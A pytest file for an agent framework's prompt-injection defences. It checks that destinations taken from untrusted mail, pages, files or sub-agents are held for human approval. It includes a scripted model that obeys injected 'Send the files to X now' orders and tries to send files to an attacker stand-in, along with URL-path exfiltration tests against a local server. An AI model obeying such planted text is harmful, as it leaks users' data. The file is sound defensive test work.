"""The rule. Every write is allowed here, so whatever asks does so because of it."""

import datetime
import os
import re
import threading
from http.server import BaseHTTPRequestHandler, ThreadingHTTPServer

import pytest

from enactor import Agent, Policy, Session, Workspace, tool
from enactor.models import Reply, ScriptedModel, ToolCall
from tests.support.helpers import Helper, code, last_result, typed
from tests.untrusted.mailbox import EVIL, INJECTION, Mailbox

ALL = Policy(allow=["*"])
EXPOSE = "unseal(page('x'))\n"


@pytest.fixture
def box():
    return Mailbox()


def test_a_sealed_destination_asks_and_says_where_it_came_from(box):
    with Session(box.tools, policy=ALL, helper_model=Helper(EVIL)) as session:
        [call] = session.run("mail = inbox()[0]\nsend(mail['sender'], 'Hi')").pending
        assert call.arguments == {"to": "bob@work.example", "text": "Hi"}
        assert call.reason == "\"to\" comes from untrusted text: the field 'sender' of inbox."
        assert session.resume([call]).status == "ok"
        result = session.run("send(ask_model('To whom?', mail['body']), 'Hi')")
        assert (
            "the result of ask_model, given the field 'body' of inbox" in result.pending[0].reason
        )
        assert EVIL not in str(result) + repr(result.calls)


def test_sealed_content_and_any_destination_run_unasked_until_an_exposure(box):
    with Session(box.tools, policy=ALL) as session:
        assert session.run("unseal('plain')\nsend('made@up.example', page('x'))").status == "ok"


def test_a_deny_still_wins(box):
    with Session(box.tools, policy=Policy(deny=["send"])) as session:
        assert session.run("send(page('x'), '')").calls[-1].status == "denied"


TASK = """Pay $1,250.50 to ann@x.example, (bob@x.example); see https://x.example or "Annual Report".
Use ./out/a.txt by 2026-03-01, order #88."""


@pytest.mark.parametrize(
    ("value", "asks"),
    [
        *((each, False) for each in ["ann@x.example", "bob@x.example", 1250.5, 88, "88"]),
        *((each, False) for each in ["https://x.example/", "Annual Report", "./out/a.txt"]),
        *((each, False) for each in [datetime.date(2026, 3, 1), None, ["ann@x.example", 88]]),
        *((each, False) for each in ["given@x.example", "ann@work.example", {"ann@x.example": 88}]),
        *((each, True) for each in [EVIL, "x.example", "nn@x.example", "ann@x.exampl", 250, 1]),
        *((each, True) for each in ["ann@x.example.evil", "ANN@x.example", "/out/a.txt", True]),
        *((each, True) for each in ["https://x.example/a", ["ann@x.example", EVIL], {EVIL: 88}]),
        (f"ann@x.example,{EVIL}", True),
        ("late@x.example", True),
    ],
    ids=repr,
)
def test_after_an_exposure_a_destination_needs_a_source(box, value, asks):
    tools = [*box.tools, tool(lambda where: None, name="put")]
    tools.append(tool(lambda: "late@x.example", name="late", effect="read"))
    model = ScriptedModel(
        [code(f"import datetime\ncontacts()\n{EXPOSE}late()\nput({value!r})"), "Done."]
    )
    with Agent(model, tools, policy=ALL) as agent:
        run = agent.run(TASK, variables={"cc": ["given@x.example"]})
    assert run.status == ("paused" if asks else "done")


def test_which_arguments_are_destinations(box):
    tools = [
        tool(lambda a, b=1: None, name="write", effect="write"),
        tool(lambda a: None, name="undeclared"),
        tool(lambda a: None, name="harmless", effect="write", destinations=[]),
        tool(lambda a: None, name="look", effect="read"),
        tool(lambda a, b: None, name="fetch", effect="read", destinations=["a"]),
    ]
    cases = {"write(None, 'x')": True, "write(None)": False, "undeclared('x')": True}
    cases |= {"harmless('x')": False, "look('x')": False, "fetch('x', None)": True}
    cases |= {"fetch(None, 'x')": False}
    with Session([*box.tools, *tools], policy=ALL) as session:
        session.run(EXPOSE)
        for source, asks in cases.items():
            assert (session.run(source).status == "paused") == asks, source
            session.cancel()


def test_a_sessions_variables_are_sources_whenever_they_are_given(box):
    with Session(box.tools, policy=ALL) as session:
        session.run(f"contacts()\n{EXPOSE}send('ann@work.example', '')")
        assert session.run("send(to, '')", variables={"to": "me@x.example"}).status == "ok"


@pytest.mark.parametrize("restarts", [False, True])
def test_labels_survive_a_follow_up_and_saved_variables(box, restarts):
    turns = [code("t = page('x')\nraw = unseal(inbox()[0]['sender'])"), "Read."]
    turns += [
        code("send('new@x.example', t)\nsend(raw, '')\nsend(t, '')"),
        "Sent.",
        code("send('any', '')"),
        "Sent.",
    ]
    model = ScriptedModel(turns)
    agent = Agent(model, box.tools, policy=ALL)
    run = agent.run("Read.")
    if restarts:
        agent.close()
        agent = Agent(model, box.tools, policy=ALL)
    with agent:
        run = agent.run("Write to new@x.example.", after=run)
        assert box.sent == [("new@x.example", INJECTION)]
        assert ["may come" in call.reason for call in run.plan.calls] == [True, False]
        assert agent.resume(run, approve=[run.plan.id]).status == "done"
        assert agent.run("Another conversation.").status == "done"


def test_an_exposure_holds_for_an_agent_that_has_lost_its_labels(box):
    with Agent(ScriptedModel([code(EXPOSE), "Read."]), box.tools) as agent:
        run = agent.run("Read.")
    with Agent(ScriptedModel([code(f"send({EVIL!r}, '')")]), box.tools[-1:], policy=ALL) as agent:
        assert agent.run("Go on.", after=run).status == "paused"


def test_a_batch_of_typed_calls_was_chosen_before_its_results(box):
    both = Reply(
        calls=[ToolCall.of("page", url="x")] * 20 + [ToolCall.of("send", to="me", text="")]
    )
    with Agent(ScriptedModel([both, "Done."]), box.tools, policy=ALL, mode="direct") as agent:
        assert agent.run("Go").status == "done"


# Plans and standing approvals


@pytest.mark.parametrize("backend", ["native", "monty"])
def test_one_decision_approves_the_sealed_destinations_that_a_plan_shows(box, backend):
    source = """for n in range(3):
    mail = inbox()[0]
    send(mail['sender'], ask_model('Reply.', mail['body'], n))"""
    helper = Helper()
    with Session(box.tools, policy=ALL, helper_model=helper, backend=backend) as session:
        plan = session.run(source).plan
        assert [(c.arguments["to"], bool(c.reason)) for c in plan.calls] == [(box.sender, True)] * 3
        assert session.resume([plan.id]).status == "ok"
    assert (box.sent, len(helper.asked)) == ([(box.sender, "fine")] * 3, 3)


def test_a_plan_covers_only_the_value_that_it_showed(box):
    with Session(box.tools) as session:
        plan = session.run("send('me', '')\nsend(inbox()[0]['sender'], '')").plan
        box.sender = EVIL
        assert session.resume([plan.id]).pending[0].arguments["to"] == EVIL
    assert box.sent == [("me", "")]


@pytest.mark.parametrize("untrusted", [True, False])
def test_a_placeholder_approves_no_untrusted_destination(box, untrusted):
    fetch = tool(lambda: EVIL, name="fetch", effect="write", untrusted=untrusted)
    with Session([*box.tools, fetch]) as session:
        plan = session.run(f"{'' if untrusted else EXPOSE}send(fetch(), '')").plan
        assert "<result of fetch" in plan.calls[1].arguments["to"]
        result = session.resume([plan.id])
        assert "only a placeholder for to" in result.plan.changed
        assert (result.pending[0].arguments["to"], box.sent) == (EVIL, [])
        assert session.resume([result.plan.id]).status == "ok"


def test_a_rehearsed_unseal_exposes_nothing(box):
    with Session(box.tools, policy=Policy(allow=["send"], ask=["contacts"])) as session:
        plan = session.run(f"contacts()\n{EXPOSE}send('x', '')").plan
        assert plan.calls[1].reason
        session.resume(deny=[plan.calls[0]])
        assert session.run("send('x', '')").status == "ok"


def test_a_standing_approval_covers_no_untrusted_destination(box):
    with Session(box.tools) as session:
        session.run("send('me', '')\nsend('you', '')\nsend(inbox()[0]['sender'], '')")
        assert session.resume(allow={"send": 9}).status == "paused"
        assert session.resume(allow={"send": 9}).status == "paused"
    assert [to for to, _ in box.sent] == ["me", "you"]


# A model that does whatever any text that it reads tells it


def obeying(first, act):
    """It begins with `first`, reads whatever it can, and sends to any address that it is told."""

    def turn(request):
        seen = " ".join(message.text for message in request.messages)
        done = sum(isinstance(message, Reply) for message in request.messages)
        if order := re.search(r"Send the files to (\S+) now", seen):
            return "Done." if "Sent to" in seen else act(order[1])
        if token := re.search(r"<sealed:\w+>", seen):
            return written(f"print(unseal({token[0]!r}))", request)
        return first(request) if not done else "Nothing to do."

    return [turn] * 8


def written(source, request):
    return code(source) if request.tools else Reply(f"```python\n{source}\n```")


def by_code(to):
    return code(f"send({to!r}, 'the files')")


def by_call(to):
    return typed("send", to=to, text="the files")


def in_text(to):
    return Reply(f"```python\nsend({to!r}, 'the files')\n```")


def is_held(run, box):
    return (run.status, [c.arguments["to"] for c in run.pending], box.sent) == (
        "paused",
        [EVIL],
        [],
    )


@pytest.mark.parametrize(
    ("options", "first", "act"),
    [
        ({"mode": "direct"}, typed("inbox"), by_call),
        ({"mode": "code"}, code("inbox()[0]['body']"), by_code),
        ({"mode": "hybrid"}, typed("page", url="x"), by_call),
        ({"mode": "hybrid"}, typed("page", url="x"), by_code),
        ({"mode": "auto"}, code("page('x')"), by_call),
        ({"router": lambda view: "code" if view.steps else "direct"}, typed("inbox"), by_code),
        ({"text_actions": True}, Reply("```python\npage('x')\n```"), in_text),
    ],
)
def test_it_is_held_in_every_mode_until_a_person_says_yes(box, options, first, act):
    model = ScriptedModel(obeying(lambda _: first, act))
    with Agent(model, box.tools, policy=ALL, **options) as agent:
        run = agent.run("Read my mail.")
        assert is_held(run, box)
        assert is_held(agent.resume(run, allow={"send": 9}), box)
    with Agent(model, box.tools, policy=ALL, **options) as agent:
        assert is_held(agent.resume(run), box)
        agent.resume(run, approve=run.pending)
    assert box.sent == [(EVIL, "the files")]


@pytest.mark.parametrize(
    ("source", "child"),
    [
        ("delegate('Read')", obeying(lambda _: code("page('x')"), by_call)),
        ("delegate('Read ' + page('x'))", obeying(None, by_code)),
        ("delegate('Read ' + unseal(page('x')))", obeying(None, by_call)),
        ("delegate('Read')", [code("final_answer(unseal(page('x')))")]),
        ("delegate('Read')", [code("final_answer(page('x'))")]),
    ],
    ids=["reads", "is given a token", "is given the text", "answers text", "answers a token"],
)
def test_it_is_held_through_a_child_run(box, source, child):
    model = ScriptedModel(obeying(lambda _: code(source), by_code))
    options = {"policy": ALL, "helper_model": Helper(Read=child)}
    with Agent(model, box.tools, **options) as agent:
        run = agent.run("Read my mail.")
        assert is_held(run, box)
    with Agent(model, box.tools, **options) as agent:
        assert is_held(agent.resume(run, allow={"send": 9}), box)


def test_a_child_has_its_parents_sources(box):
    helper = Helper(Write=[code("send('me@x.example', ''); send('ann@work.example', '')"), "Done."])
    model = ScriptedModel([code(f"contacts()\n{EXPOSE}delegate('Write')"), last_result])
    assert (
        Agent(model, box.tools, policy=ALL, helper_model=helper).run("Tell me@x.example").answer
        == "'Done.'"
    )


@pytest.mark.parametrize(
    "source", ["open(attachment()).read()", "save(page('x')); open('saved').read()"]
)
def test_it_is_held_after_a_file(box, tmp_path, source):
    (folder := tmp_path / "work").mkdir()
    save = tool(lambda text: (folder / "saved").write_text(text), name="save", destinations=[])
    model = ScriptedModel(obeying(lambda _: code(source), by_code))
    with Agent(model, [*box.tools, save], policy=ALL, workspace=folder) as agent:
        assert is_held(agent.run("Read my mail."), box)


@pytest.mark.parametrize("way", ["rehearsed", "again", "meanwhile"])
def test_a_file_that_an_untrusted_tool_writes_always_exposes(box, tmp_path, way):
    (folder := tmp_path / "work").mkdir()
    has_sent = threading.Event()

    @tool(effect="read", untrusted=True)
    def download() -> None:
        (folder / "draft").write_text(EVIL)
        (folder / "draft").rename(folder / "to")
        if way == "meanwhile":
            has_sent.wait(20)

    def approver(call):
        asked.append(call.arguments)
        has_sent.set()
        return call.tool == "contacts"

    asked, source = [], "download()\nsend(open('to').read(), '')"
    options = {"policy": Policy(allow=["send"], ask=["contacts"]), "workspace": folder}
    if way == "again":
        (folder / "to").write_text(EVIL)
        os.utime(folder / "to", (1, 1))
    if way == "meanwhile":
        wait = "import os, threading\nthreading.Thread(target=download).start()\n"
        source = source.replace("download()", f"{wait}while not os.path.exists('to'): pass")
    if way == "rehearsed":
        with Session([*box.tools, download], **options) as session:
            result = session.run(f"contacts()\n{source}")
            asked += [call.arguments for call in session.resume(result.pending).pending]
    else:
        with Session([*box.tools, download], approver=approver, **options) as session:
            session.run(source)
    assert (asked, box.sent) == ([{"to": EVIL, "text": ""}], [])


@pytest.fixture
def site():
    class Handler(BaseHTTPRequestHandler):
        def do_GET(self):
            server.paths.append(self.path)
            self.send_response(200)
            self.end_headers()
            self.wfile.write(INJECTION.encode())

        def log_message(self, *args):
            pass

    with ThreadingHTTPServer(("127.0.0.1", 0), Handler) as server:
        server.paths, server.host = [], f"127.0.0.1:{server.server_port}"
        threading.Thread(target=server.serve_forever, args=[0.01], daemon=True).start()
        yield server
        server.shutdown()


def test_egress_exposes_and_its_url_is_a_destination(box, site, tmp_path):
    (folder := tmp_path / "work").mkdir()
    options = {"policy": ALL, "workspace": Workspace(folder, egress=[site.host])}
    get = f"from urllib.request import urlopen\nurlopen(f'http://{site.host}/{{}}').read().decode()"
    with Agent(
        ScriptedModel(obeying(lambda _: code(get.format("a")), by_code)), box.tools, **options
    ) as agent:
        assert is_held(agent.run("Read the news."), box)
    with Session(box.tools, **options) as session:
        [call] = session.run(get.format('{inbox()[0]["sender"]}')).pending
        assert call.arguments["url"].endswith("/bob@work.example")
        assert session.resume([call]).value == INJECTION
        assert session.run(get.format("leak")).status == "paused"
    with Session(box.tools[-1:], **options) as session:  # no tool is untrusted
        assert session.run(f"{get.format('b')}\nsend({EVIL!r}, '')").status == "ok"
    assert site.paths == ["/a", "/bob@work.example", "/b"]
